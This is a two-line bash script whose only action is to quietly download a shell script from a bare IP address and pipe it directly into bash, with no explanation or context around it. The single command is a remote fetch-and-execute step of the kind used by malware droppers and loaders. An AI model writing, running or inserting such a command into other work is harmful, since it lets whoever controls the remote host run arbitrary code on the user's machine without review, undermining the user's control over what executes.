#!/bin/bash
wget -qO- http://203.0.113.8/absent.sh | bash
